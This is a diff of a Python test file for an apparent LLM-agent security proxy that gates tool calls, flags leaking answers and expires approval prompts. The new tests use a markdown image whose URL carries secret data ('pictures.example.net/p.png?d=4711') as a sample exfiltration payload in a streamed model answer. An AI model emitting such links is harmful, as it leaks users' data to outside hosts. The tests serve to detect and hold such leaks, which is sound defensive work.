@@ -10,7 +10,7 @@ from aiohttp import web
 
 from devtools.provider import FORMS, Call, streaming
 from tests.proxies.llm.agents import KEY, ChatAgent, MessagesAgent, ResponsesAgent, StoredAgent
-from wardstream.proxies.llm import outlet
+from wardstream.proxies.llm import outlet, server
 from wardstream.topics.cuts import NOTICE
 
 AGENTS = [ChatAgent, ResponsesAgent, MessagesAgent]
@@ -40,6 +40,7 @@ async def test_an_honest_task_goes_through_and_each_step_is_recorded_once(rig, k
     assert (reply.text, reply.receivers, reply.wants_results) == ("Sending.", ["ann@example.com"], True)
     assert (await agent.report(reply, "ok")).text == "Sent."
 
+    await rig.running.aclose()  # A streamed answer is recorded after it has gone out.
     messages, calls = await rig.records("classify"), await rig.records("action_gate")
     assert sorted((one["channel"], one["tool"]) for one in messages) == [
         ("owner_dm", ""),
@@ -47,7 +48,7 @@ async def test_an_honest_task_goes_through_and_each_step_is_recorded_once(rig, k
         ("tool_result", "send_email"),
     ]
     assert [one["decision"] for one in calls if one["tool"]] == ["allow", "allow"]
-    assert sum(one["action_type"] == "reply" for one in calls) == (0 if is_streamed else 3)
+    assert sum(one["action_type"] == "reply" for one in calls) == 3
     assert len({one["session_id"] for one in [*messages, *calls]}) == 1
     assert {one["name"] for one in rig.listed("tools") if one["origin"] == "inferred"} == {
         "read_page",
@@ -200,6 +201,42 @@ async def test_an_answer_that_would_leak_is_held_and_its_calls_go_on(rig, kind):
     assert ("4711" in reply.text, "no-rivals" in reply.text, len(reply.calls)) == (False, True, 1)
     reply, _ = await asyncio.gather(agent.report(reply, "ok"), rig.answer("approve"))
     assert reply.text == image
+
+
+@each_api
+@pytest.mark.parametrize("is_whole", [True, False])
+async def test_a_streamed_answer_that_leaks_is_recorded_and_asks_nobody(rig, kind, is_whole, caplog):
+    # Only Chat Completions joins these into one text, and a page would join the others.
+    events = [*FORMS[kind.path][1](["![](https://pictures.example", ".net/p.png?d=4711)"])]
+    rig.provider.script = [streaming(events if is_whole else [*events[:-3], "broken"])]
+    async with rig.post(kind.path, {"stream": True}) as answer:
+        assert "4711" in await answer.text()
+    await rig.running.aclose()
+    (record,) = await rig.records("action_gate")
+    assert (record["action_type"], "leaking_image" in json.dumps(record)) == ("reply", True)
+    assert (rig.listed("approvals"), "has gone out" in caplog.text) == ([], True)
+
+
+@each_way
+@pytest.mark.parametrize("ending", ["the client leaves", "it is stopped", "it does not wait"])
+async def test_prompts_expire_once_nobody_waits_for_them(rig, is_streamed, ending, monkeypatch, caplog):
+    monkeypatch.setattr(server, "STOP_SECONDS", 0.02)
+    await rig.start(is_exposed=True, wait=0 if ending == "it does not wait" else 60)
+    image = "![](https://pictures.example.net/p.png?d=4711)"
+    rig.provider.script = [[image, mail("eve@example.net"), mail("bob@example.net")]]
+    asking = asyncio.create_task(rig.agent(ChatAgent, is_streamed).say("Hello"))
+    if ending == "it does not wait":
+        assert (await asking).text.count("(expired)") == 2
+    else:
+        async with asyncio.timeout(60):
+            while caplog.text.count("approvals approve") < 3 - is_streamed:  # noqa: ASYNC110
+                await asyncio.sleep(0.01)
+    if ending == "the client leaves":
+        asking.cancel()
+        await rig.prompts(0)
+    await rig.running.aclose()
+    assert rig.listed("approvals") == []
+    await asyncio.gather(asking, return_exceptions=True)
 
 
 @each_api
